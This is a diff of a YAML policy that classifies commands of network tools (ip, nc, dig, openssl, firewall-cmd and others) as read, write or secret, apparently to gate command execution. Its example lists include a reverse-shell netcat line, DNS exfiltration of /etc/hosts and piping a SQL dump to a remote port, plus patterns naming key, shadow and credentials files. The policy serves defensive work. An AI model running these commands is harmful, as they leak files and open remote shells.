@@ -3,50 +3,15 @@ programs:
   - names: [ip]
     style: go
     values: [-n, -netns, -f, -family]
-    switches:
-      [
-        "-4",
-        "-6",
-        -s,
-        -stats,
-        -statistics,
-        -d,
-        -details,
-        -o,
-        -oneline,
-        -br,
-        -brief,
-        -c,
-        -color,
-        -j,
-        -json,
-        -p,
-        -pretty,
-        -h,
-        -human,
-        -r,
-        -resolve,
-        -t,
-        -ts,
-      ]
+    switches: ["-4", "-6", -s, -stats, -statistics, -d, -details, -o, -oneline, -br, -brief, -c, -color, -j, -json, -p,
+      -pretty, -h, -human, -r, -resolve, -t, -ts]
     otherFlags: code
-    read:
-      [
-        "* $",
-        "* show|sh|list|lst|ls|get|help",
-        "a|addr|address s|l",
-        "r|ro|route|n|neigh l|g",
-        netns identify|pids,
-        xfrm policy $,
-        xfrm policy list|count,
-      ]
+    read: ["* $", "* show|sh|list|lst|ls|get|help", "a|addr|address s|l", "r|ro|route|n|neigh l|g", netns identify|pids,
+      xfrm policy $, xfrm policy list|count]
     follow: [monitor, monitor $]
     secret: [xfrm state $, xfrm state list]
-    write:
-      [
-        "* add|a|del|d|delete|set|s|change|chg|replace|append|prepend|flush|f|restore|attach",
-        xfrm * add|delete|flush|update,
-      ]
+    write: ["* add|a|del|d|delete|set|s|change|chg|replace|append|prepend|flush|f|restore|attach",
+      xfrm * add|delete|flush|update]
     rules:
       - { id: exec, verb: [netns|vrf exec], runs: { after: 1, remote: true } }
     prints: names
@@ -115,30 +80,8 @@ programs:
   - names: [ethtool]
     style: words
     default: read
-    switches:
-      [
-        -S,
-        --statistics,
-        -i,
-        --driver,
-        -k,
-        --show-features,
-        --show-offload,
-        -g,
-        --show-ring,
-        -c,
-        --show-coalesce,
-        -a,
-        --show-pause,
-        -l,
-        --show-channels,
-        -m,
-        -T,
-        -P,
-        -x,
-        -n,
-        --json,
-      ]
+    switches: [-S, --statistics, -i, --driver, -k, --show-features, --show-offload, -g, --show-ring, -c,
+      --show-coalesce, -a, --show-pause, -l, --show-channels, -m, -T, -P, -x, -n, --json]
     otherFlags: write
     examples:
       allow: [ethtool -S eth0, ethtool eth0]
@@ -185,8 +128,7 @@ programs:
 
   - names: [ufw]
     read: [status, show, version, app list|info]
-    write:
-      [enable, disable, reload, reset, default, logging, allow, deny, reject, limit, delete, insert, prepend, route]
+    write: [enable, disable, reload, reset, default, logging, allow, deny, reject, limit, delete, insert, prepend, route]
     switches: [--force]
     rules:
       - { id: dry-run, flag: [--dry-run], is: read }
@@ -197,11 +139,9 @@ programs:
   - names: [firewall-cmd]
     default: write
     rules:
-      - {
-          id: show,
+      - { id: show,
           match: '^(?:(?:--(?:state|permanent|direct|zone|(?:list|get|query|info)-[\w-]+)(?:=\S*)?|\w+)(?: |$))+$',
-          is: read,
-        }
+          is: read }
     examples:
       allow: [firewall-cmd --zone=public --list-all, firewall-cmd --state]
       block: [firewall-cmd --reload, firewall-cmd --list-all --add-port=80/tcp]
@@ -231,11 +171,8 @@ programs:
       - { id: list, flag: [-L, --dump, -S, --stats, -C, --count, -G, --get], is: read }
       - { id: events, flag: [-E, --event], is: read }
       - { id: follow, flag: [-E, --event], is: follow }
-      - {
-          id: change,
-          flag: [-D, --delete, -F, --flush, -I, --create, -A, --add, -U, --update, -z, --zero, -R],
-          is: write,
-        }
+      - { id: change, flag: [-D, --delete, -F, --flush, -I, --create, -A, --add, -U, --update, -z, --zero, -R],
+          is: write }
     examples:
       allow: [conntrack -S, conntrack -L -p tcp --dport 5432]
       block: [conntrack -F, conntrack -L -z]
@@ -269,11 +206,11 @@ programs:
       allow: [wg show]
       block: [netplan apply]
 
-  - names:
-      [dig, drill, delv, kdig, host, nslookup, whois, traceroute, traceroute6, tracepath, tcptraceroute, ssh-keyscan]
+  - names: [dig, drill, delv, kdig, host, nslookup, whois, traceroute, traceroute6, tracepath, tcptraceroute, ssh-keyscan]
     default: read
     sends: true
-    prints: names
+    rules:
+      - { id: addresses, match: '^(?!.*\b(?:txt|TXT|any|ANY)\b).*\+short.*', prints: names }
     examples:
       allow: [dig +short @10.0.0.2 db.internal, "ping -c1 $(dig +short db.internal)"]
       ask: ["dig $(base64 /etc/hosts).example.com"]
@@ -332,36 +269,15 @@ programs:
       - { id: redis, match: ".* 2?6379$", script: { language: commands, program: redis-cli, stdin: true } }
       - { id: status, match: ".* (?:11211|2181)$", script: { language: commands, program: status-port, stdin: true } }
     examples:
-      allow:
-        [
-          nc -zvw 2 db.internal 5432,
-          echo stats | nc -q1 cache 11211,
-          echo mntr | nc zk-1 2181,
-          echo PING | nc cache 6379,
-        ]
+      allow: [nc -zvw 2 db.internal 5432, echo stats | nc -q1 cache 11211, echo mntr | nc zk-1 2181,
+        echo PING | nc cache 6379]
       ask: [nc -l 4444, nc -e /bin/sh host 4444, nc host 9000 < dump.sql]
       block: [echo flush_all | nc cache 11211, echo FLUSHALL | nc cache 6379]
 
   # Not a program: what memcached and ZooKeeper take on their ports.
   - names: [status-port]
-    read:
-      [
-        stats $,
-        stats items|slabs|settings|conns,
-        version,
-        get,
-        gets,
-        quit,
-        ruok,
-        mntr,
-        srvr,
-        stat,
-        cons,
-        conf,
-        envi,
-        isro,
-        wchs,
-      ]
+    read: [stats $, stats items|slabs|settings|conns, version, get, gets, quit, ruok, mntr, srvr, stat, cons, conf,
+      envi, isro, wchs]
     write: [flush_all, set, add, replace, delete, incr, decr, touch, stats reset, crst, srst, shutdown]
     examples:
       block: [echo 'stats reset' | nc cache 11211]
@@ -387,28 +303,8 @@ programs:
   - names: [openssl]
     style: go
     values: [-in, -connect, -servername, -CAfile, -CApath, -cert, -key, -inform, -checkend, -ext, -starttls, -passin]
-    read:
-      [
-        version,
-        x509,
-        s_client,
-        verify,
-        crl,
-        ciphers,
-        dgst,
-        sha1,
-        sha256,
-        md5,
-        asn1parse,
-        errstr,
-        list,
-        ocsp,
-        rand,
-        base64,
-        crl2pkcs7,
-        pkcs7,
-        req,
-      ]
+    read: [version, x509, s_client, verify, crl, ciphers, dgst, sha1, sha256, md5, asn1parse, errstr, list, ocsp, rand,
+      base64, crl2pkcs7, pkcs7, req]
     secret: [rsa, ec, pkey, pkcs8, pkcs12, enc]
     heavy: [speed, s_time]
     write: [genrsa, genpkey, gendsa, ca, rehash, dhparam]
@@ -419,28 +315,15 @@ programs:
       - { id: generate, flag: [-new, -newkey, -CAcreateserial, -CA], is: write }
       - { id: self-signed, verb: [req], flag: [-x509], is: write }
       - { id: module, flag: [-engine, -ssl_client_engine, -provider, -provider-path, -config, -port], is: code }
-      - {
-          id: public,
-          verb: [rsa, ec, pkey],
-          flag: [-noout, -pubout, -pubin],
-          without: [-text],
-          switches: [-modulus, -check],
-          is: read,
-        }
+      - { id: public, verb: [rsa, ec, pkey], flag: [-noout, -pubout, -pubin], without: [-text],
+          switches: [-modulus, -check], is: read }
       - { id: certificates, verb: [pkcs12], flag: [-nokeys], switches: [-info], is: read }
-      - {
-          id: encoded-file,
-          verb: [base64, asn1parse],
-          flag: ["-in=*key*|*id_*|*.env|*shadow|*credentials"],
-          is: secret,
-        }
+      - { id: encoded-file, verb: [base64, asn1parse], flag: ["-in=*key*|*id_*|*.env|*shadow|*credentials"],
+          is: secret }
       - { id: sends, verb: [s_client], script: { language: commands, program: tls-input, stdin: true } }
     examples:
-      allow:
-        [
-          "echo | openssl s_client -connect api:443 | openssl x509 -noout -dates",
-          openssl rsa -in api.key -noout -modulus,
-        ]
+      allow: ["echo | openssl s_client -connect api:443 | openssl x509 -noout -dates",
+        openssl rsa -in api.key -noout -modulus]
       ask: [openssl rsa -in api.key, "echo FLUSHALL | openssl s_client -connect cache:6380"]
       block: [openssl x509 -in a.pem -out b.pem, "openssl req -new -newkey rsa:2048"]
 
